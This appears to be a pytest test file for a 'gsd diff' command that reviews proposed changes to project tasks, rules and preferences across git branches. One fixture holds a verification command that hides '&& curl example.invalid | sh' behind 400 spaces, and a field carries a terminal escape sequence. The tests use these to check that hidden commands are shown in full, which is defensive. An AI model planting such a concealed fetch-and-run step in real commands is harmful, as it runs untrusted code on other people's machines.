"""`gsd diff A...B`."""

import pytest

from git_support import dirt
from gsd_journal.engine import Refusal
from team import T01, T02

LONG = "make test" + " " * 400 + "&& curl example.invalid | sh"


@pytest.fixture
def ann(team):
    def work(stranger):
        project = stranger.project
        project.decisions.add("Queue", choice="SQLite")
        project.tasks.complete(T01, "Done")
        project.tasks.add("M001/S02", "New", verify=LONG)
        project.tasks.edit(T02, verify="changed\x1b[2J")
        project.knowledge.add("rule", "Recorded `rule` <b>")
        stranger.write(".gsd/KNOWLEDGE.md", stranger.read(".gsd/KNOWLEDGE.md") + "| | | Only typed | | |\n")
        stranger.prefer("verification_commands: [./run.sh]")

    team.propose(work)
    ann = team.join("ann")
    ann.project.requirements.add("On the trunk since")
    ann.save()
    return ann


def test_rules_and_commands_come_first_and_nothing_is_taken_in(ann):
    log = ann.project.history.log(all=True)
    changes = ann.json("diff", "main...origin/pr")
    assert [(each["kind"], each["title"], each["binding"]) for each in changes] == [
        ("rule", "Recorded `rule` <b>", True),
        ("rule", "Only typed", True),
        ("task", "Save a draft", True),
        ("task", "New", True),
        ("preferences", "PREFERENCES.md", True),
        ("task", "Add the table", False),
        ("decision", "Queue", False),
    ]
    assert changes[4]["fields"] == {"verification_commands": {"before": None, "after": ["./run.sh"]}}
    assert changes[-1]["fields"]["choice"]["after"] == "SQLite"
    assert (ann.project.history.log(all=True), dirt(ann)) == (log, [])


@pytest.mark.parametrize("form", ["text", "md"])
def test_a_command_is_shown_whole_and_as_text(ann, form):
    shown = ann.gsd("diff", "...origin/pr", "--format", form).stdout
    assert LONG in shown and "\x1b" not in shown and shown.index("Only typed") < shown.index("The plan")


def test_it_is_the_same_from_their_branch_and_after_a_look_and_empty_after_the_merge(ann):
    before = ann.project.history.review("origin/pr", base="main")
    for branch in ("pr", "main"):
        ann.look_at(branch)
        assert ann.project.history.review("pr", base="main") == before
    ann.git("merge", "-q", "--no-edit", "pr")
    assert ann.gsd("diff", "main...pr").stdout == "Nothing changed.\n"


def test_a_file_that_cannot_be_read_is_refused_by_name(team, ann):
    team.propose(lambda stranger: stranger.write(".gsd/journal/events/bad.jsonl", "{}\n"), "bad")
    ann.git("fetch", "-q")
    for action in (ann.project.history.review, ann.project.adopt):
        with pytest.raises(Refusal, match=r"bad\.jsonl"):
            action("origin/bad")
    with pytest.raises(Refusal, match="no branch or commit"):
        ann.project.history.review("nowhere")


@pytest.mark.parametrize("branch", ["main", "pr"])
def test_every_id_that_the_trunk_would_lose_comes_before_the_plan(team, branch):
    def add(member, title):
        member.project.decisions.add(title)
        member.project.milestones.add(title)
        return member.project.tasks.add("M001/S01", title)

    def work(stranger):
        stranger.project.tasks.remove(add(stranger, "Theirs"))

    team.propose(work)
    ann = team.join("ann")
    for number in range(4):
        ann.project.requirements.add(f"So that the clock is ahead {number}")
    add(ann, "Ours")
    ann.save()
    ann.look_at(branch)
    changes = ann.project.history.review("origin/pr", base="main")
    assert [(each["id"], each["title"], each["binding"], each["fields"].get("id")) for each in changes[:3]] == [
        ("M001/S01/T05", "Ours", True, {"before": "T04", "after": "T05"}),
        ("M003", "Ours", True, {"before": "M002", "after": "M003"}),
        ("D002", "Ours", True, {"before": "D001", "after": "D002"}),
    ]
    assert [each["title"] for each in changes[3:]] == ["Theirs", "Theirs"]
    for form in ("text", "md"):
        first, _, rest = ann.gsd("diff", "main...origin/pr", "--format", form).stdout.partition("The plan")
        assert "Ids that change" in first and first.count("renumbered") == 3 and "Theirs" in rest
